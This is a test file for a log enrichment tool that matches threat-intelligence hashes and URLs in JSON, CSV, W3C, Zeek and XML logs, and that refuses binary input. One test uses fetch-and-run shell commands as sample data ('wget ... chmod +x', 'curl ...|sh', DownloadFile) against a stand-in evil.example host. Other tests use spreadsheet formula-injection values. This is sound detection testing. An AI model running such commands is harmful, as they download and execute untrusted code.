import { brotliCompressSync, deflateSync, gzipSync } from 'node:zlib';
import { parse } from 'csv-parse/sync';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { READ_BYTES } from '../../src/logs/input.js';
import { databaseWith, enriched, file, pages, store, variety } from '../support/intel.js';

const { md5, sha1, sha256 } = file(1);
const known = () => databaseWith(...variety(), pages.url('http://bücher.example/é', 'malicious'));
const matchesOf = (line) =>
  (JSON.parse(line).threat?.enrichments ?? []).map(({ matched }) => `${matched.field} ${matched.atomic}`);

test('hashes and URLs are found in any field, and only active ones that are not allowed match', async () => {
  const database = await known();
  const events = [
    { file: { hash: { sha1: sha1.toUpperCase() } } },
    { Hashes: `SHA1=${sha1},MD5=${md5},SHA256=${sha256},IMPHASH=${md5}` },
    { message: 'GET (https://ODD.example:443), twice.', list: [{ own: file(5).md5 }] },
    { request_url: 'bücher.example/é', path: 'odd.example/' },
    { Hashes: `IMPHASH=${md5}`, longer: `${md5}a`, old: file(3).sha1, allowed: file(4).sha1, url: 'https://fine.example/' },
  ];
  const log = events.map((event) => JSON.stringify(event)).join('\n');
  expect((await enriched(database, log)).text.split('\n').map(matchesOf)).toEqual([
    [`file.hash.sha1 ${sha1.toUpperCase()}`],
    [`Hashes ${sha1}`],
    ['message https://ODD.example:443', `list.own ${file(5).md5}`],
    ['request_url bücher.example/é', 'path odd.example/'],
    [],
  ]);
  const named = await enriched(database, log, {
    fields: ['file.hash', 'path', 'old'],
    only_matches: true,
    include_inactive: true,
  });
  expect(named.text.split('\n').map(matchesOf)).toEqual([
    [`file.hash.sha1 ${sha1.toUpperCase()}`],
    ['path odd.example/'],
    [`old ${file(3).sha1}`],
  ]);
});

test('a line keeps its own bytes, and one that does not parse passes through and is counted', async () => {
  const database = await known();
  const own = `{ "id": 9007199254740993, "price": 1.50, "é": "\\u00e9", "h": "${md5}"`;
  const untouched = [
    '{cut',
    '[1]',
    '',
    '{"a": 1e400}',
    `{"deep": ${'['.repeat(9000)}${']'.repeat(9000)}}`,
    `{"long": "${md5} ${'x'.repeat(5e6)}"}`,
  ];
  const threats = ['{}', '{"enrichments": [{"theirs": 1}], "a": "}"}', '"high"'].map(
    (threat) => `{"threat": ${threat}, "h": "${md5}"}`,
  );
  const { text, ...counts } = await enriched(database, `\ufeff${[`${own} }`, ...untouched, ...threats].join('\r\n')}`);
  const [first, ...rest] = text.split('\r\n');
  expect(first.startsWith(`\ufeff${own} ,"threat":{"enrichments":[{`)).toBe(true);
  expect(rest.slice(0, -3).join() === untouched.join()).toBe(true);
  expect(rest.slice(-3).map((line) => JSON.parse(line))).toMatchObject([
    { threat: { enrichments: [{ indicator: { type: 'file' } }] } },
    { threat: { enrichments: [{ theirs: 1 }, { matched: { field: 'h' } }], a: '}' } },
    { threat: 'high', 'threat.enrichments': [{}] },
  ]);
  expect(counts).toMatchObject({ matched: 4, unmatched: 1, unparsed: 4 });
  expect((await enriched(database, text)).text === text).toBe(true);
});

const ADDED = ['threat_verdict', 'threat_indicator', 'threat_field', 'threat_families', 'threat_sources', 'threat_match'];

test('CSV is read as spreadsheets save it', async () => {
  const database = await known();
  const table = (delimiter, ending) =>
    ['note,hash', `"two${ending}lines, ""é""",${file(2).sha1}`, 'short', '']
      .map((line) => line.replace(/,(?! )/, delimiter))
      .join(ending);
  const expected = (ending) => [
    ['note', 'hash', ...ADDED],
    [`two${ending}lines, "é"`, file(2).sha1, 'malicious', file(2).sha1, 'hash', `'=1+1,"x"\nFamily`, 'family_feed', 'exact'],
    ['short', '', '', '', '', '', '', ''],
  ];
  for (const [log, delimiter, ending, more] of [
    [table(',', '\n'), ',', '\n'],
    [`\ufeff${table(';', '\r\n')}`, ';', '\r\n'],
    [table(',', '\r'), ',', '\r'],
    [`sep=|\r\n${table('|', '\r\n')}`, '|', '\r\n', { from_line: 2 }],
    [Buffer.from(`\ufeff${table('\t', '\r\n')}`, 'utf16le'), '\t', '\r\n'],
    [gzipSync(table(',', '\n')), ',', '\n'],
    [Buffer.from(table(';', '\r\n'), 'latin1'), ';', '\r\n', { encoding: 'latin1' }],
  ])
    expect(parse((await enriched(database, log)).bytes, { bom: true, delimiter, ...more })).toEqual(expected(ending));

  const broken = await enriched(database, `a,b\n"open,1,2\n"x",${md5}\n5" disk,${md5}\n`, { only_matches: true });
  expect(broken).toMatchObject({ matched: 2, unparsed: 1 });
  expect(await enriched(database, `${md5}\n${sha1}\n`)).toMatchObject({ matched: 2 });
  for (const [log, options] of [
    [`,md5\n0,${md5}\n`, { fields: ['md5'] }],
    [`Exported,2026-01-01\nhost,user,md5\na,b,${md5}\n`, { fields: ['md5'] }],
    [`"@timestamp",script,md5\n1,"run\n{ more }",${md5}\n`],
    [`command\tmd5\n"C:\\a b.exe" /s\t${md5}\n`],
    [`a,b\nc,${md5}\n`, { header: false }],
  ])
    expect(await enriched(database, log, options), log).toMatchObject({ matched: 1, unparsed: 0 });
  await expect(enriched(database, 'a,b\n1,2\n', { fields: ['hash'] })).rejects.toThrow('no column hash');
  await expect(enriched(database, Buffer.from('504b030414', 'hex'))).rejects.toThrow('not text');
});

test('however a CSV log is cut into pieces, each row keeps its cells and its place', async () => {
  const database = await known();
  const cell = fc.oneof(
    fc.string({ unit: fc.constantFrom('a', ',', '"', '\n', '\r', ' ', 'é'), minLength: 1 }),
    fc.constant(md5),
  );
  const property = fc.asyncProperty(
    fc.array(fc.tuple(fc.constant('x'), cell, cell), { maxLength: 8 }),
    fc.integer({ min: 1, max: 90 }),
    async (rows, size) => {
      const log = [['a', 'b', 'c'], ...rows]
        .map((row) => `${row.map((text) => (/\W/.test(text) ? `"${text.replaceAll('"', '""')}"` : text))}\r\n`)
        .join('');
      const [, ...read] = parse((await enriched(database, log, {}, size)).bytes);
      expect(read.map((row) => row.slice(0, 4))).toEqual(rows.map((row) => [...row, row.includes(md5) ? 'malicious' : '']));
    },
  );
  await fc.assert(property, { seed: 6, numRuns: 40 });
});

test('a URL is found in a command line, and a hash in a URL', async () => {
  const url = 'http://evil.example/a.exe';
  const database = await databaseWith(pages.url(url, 'malicious'), pages.listed('Emotet', file(1)));
  const commands = [
    `DownloadFile('${url}','a.exe')`,
    `wget ${url};chmod +x a.exe`,
    `curl ${url}|sh`,
    `curl \\"${url}\\"`,
    `http://ok.example/,${url}`,
    `https://cdn.example/${sha256}`,
  ];
  const log = commands.map((command) => JSON.stringify({ command })).join('\n');
  expect(await enriched(database, log)).toMatchObject({ matched: commands.length });
  expect(await enriched(database, JSON.stringify({ command: `${url}.txt` }))).toMatchObject({ matched: 0 });
});

test.for([
  ['w3c with commas', '#Fields: a,NAME\n', ','],
  ['w3c with tabs', '#Fields: a NAME\n', '\t'],
  ['w3c with spaces', '#Fields: a NAME\n', ' '],
  ['zeek', '#fields\ta\tNAME\n', '\t'],
])('a log in %s gains no cell that a spreadsheet would run', async ([, directive, separator]) => {
  const database = await known();
  for (const name of ['=1+1', '@SUM(1)', '+1+1', '-1+1', '"=1+1']) {
    const { text, matched } = await enriched(database, `${directive.replace('NAME', name)}x${separator}${sha1}\n`);
    const [cells] = parse(text.split('\n')[1], { delimiter: separator, relax_quotes: true });
    expect([matched, cells.length]).toEqual([1, 8]);
    expect(cells.filter((cell) => /^[=+@-]./.test(cell))).toEqual([]);
  }
});

/** A text whose compressed form is long enough to look like any other. */
const BULK = Array.from({ length: 50 }, (_, index) => `${file(index).sha1}\n`).join('');

function tarOf(text, magic) {
  const header = Buffer.alloc(512);
  header.write('events.log');
  header.write(`0000644\0${'0001750\0'.repeat(2)}${'00000004002\0'.repeat(2)}011234\0 0`, 100);
  header.write(magic, 257);
  return Buffer.concat([header, Buffer.from(text), Buffer.alloc(1024)]);
}

test('an archive or any other binary file is refused, also inside gzip', async () => {
  const database = await known();
  const files = {
    tar: tarOf(BULK, 'ustar\x0000'),
    'the first tar': tarOf(BULK, ''),
    ar: `!<arch>\nevents.log/     0           0     0     644     2050      \`\n${BULK}`,
    cpio: `070701${'0'.repeat(104)}events.log\0${BULK}`,
    pdf: `%PDF-1.7\n1 0 obj\n${BULK}`,
    sqlite: `SQLite format 3\0${BULK}`,
    rar: `Rar!\x1a\x07\0${BULK}`,
    brotli: brotliCompressSync(BULK),
    zlib: deflateSync(BULK),
    'UTF-16 without a mark': Buffer.from(BULK, 'utf16le'),
    'UTF-32': Buffer.from(`\xff\xfe\0\0${BULK.replace(/[^]/g, '$&\0\0\0')}`, 'latin1'),
  };
  for (const [name, bytes] of Object.entries(files))
    for (const log of [bytes, gzipSync(bytes)]) await expect.soft(enriched(database, log), name).rejects.toThrow('not text');
  const zipped = gzipSync(`${md5}\n`);
  for (const size of [7, 65_536]) {
    for (const rest of [Buffer.from(BULK), Buffer.from(`\0\0${BULK}`)])
      await expect.soft(enriched(database, Buffer.concat([zipped, rest]), {}, size)).rejects.toThrow();
    expect(await enriched(database, Buffer.concat([zipped, zipped, Buffer.alloc(99)]), {}, size)).toMatchObject({ matched: 2 });
  }
  for (const log of [`\x1b[31mred\x1b[0m ${md5}\x07\n`, `a\x01b\x02c\x01${md5}\n`, `boot\n${'\0'.repeat(900)} ${md5}\n`])
    expect(await enriched(database, log), log).toMatchObject({ matched: 1, partial: 0 });
});

test('an event of which some bytes were not searched is counted, whatever the reason', async () => {
  const database = await known();
  const [long, text] = ['x'.repeat(5e6), 'a line of text\n'.repeat(5000)];
  const logs = {
    'a long line': `{"a":1}\n{"a":"${long} ${md5}"}\n`,
    'a long element': `[{"a":"${long} ${md5}"},{"a":1}]`,
    'a line that does not parse and is past a limit': `{"a":1}\n{cut ${'http://fine.example/ '.repeat(1001)}\n`,
    'a wrapper that is cut off': `{"query":"${md5}","results":[{"a":1},`,
    'a long URL': `get http://fine.example/${'x'.repeat(200_000)} now\n`,
    'gzip after text': Buffer.concat([Buffer.from(text), gzipSync(md5)]),
    'UTF-16 after text': Buffer.concat([Buffer.from(text), Buffer.from(`${md5}\r\n`, 'utf16le')]),
  };
  for (const [name, log] of Object.entries(logs))
    expect.soft((await enriched(database, log, {}, READ_BYTES)).partial, name).toBe(1);
});

test('a match is found where no field holds it, and --only-matches keeps its line whole', async () => {
  const database = await known();
  const url = `http://evil.example/${'x'.repeat(9000)}`;
  await store(database, pages.url(url, 'malicious'));
  const fields = ['hash'];
  for (const [before, line, options] of [
    ['{"hash":1}\n', `{"hash":"${md5}","cut\n`],
    ['{"hash":1}\n', `{"hash":"${md5}","cut\n`, { fields }],
    ['<14>gw {"hash":1}\n', `<14>gw {"hash":"${md5}","cut\n`, { fields }],
    ['a,hash\n1,2\n', `cu1,x,${md5}\n`, { fields }],
    ['{"hash":1}\n', `{"hash":"${md5}","a":"${'x'.repeat(5e6)}"}\n`],
    ['#Fields: a\n1\n', `#Remark: ${md5}\n`],
    ['<Events><Event><A>1</A></Event>', `<Note hash="${md5}"/>`],
  ]) {
    const { text, matched, matchedUnparsed } = await enriched(
      database,
      before + line,
      { only_matches: true, ...options },
      READ_BYTES,
    );
    expect.soft([matched + matchedUnparsed, text.endsWith(line)], line.slice(0, 70)).toEqual([1, true]);
  }
  for (const line of [
    `{"files":{"${md5}":1}}`,
    `{"hash":"${md5}","hash":"none"}`,
    `get ${url} now`,
    `<Event><!-- ${md5} --></Event>`,
  ])
    expect.soft(await enriched(database, line), line.slice(0, 70)).toMatchObject({ matched: 1, partial: 0 });
});

test('an event with more matches than it can be given is counted', async () => {
  const event = Object.fromEntries(Array.from({ length: 101 }, (_, index) => [`h${index}`, md5]));
  const { text, crowded } = await enriched(await known(), JSON.stringify(event));
  expect([matchesOf(text).length, crowded]).toEqual([100, 1]);
});
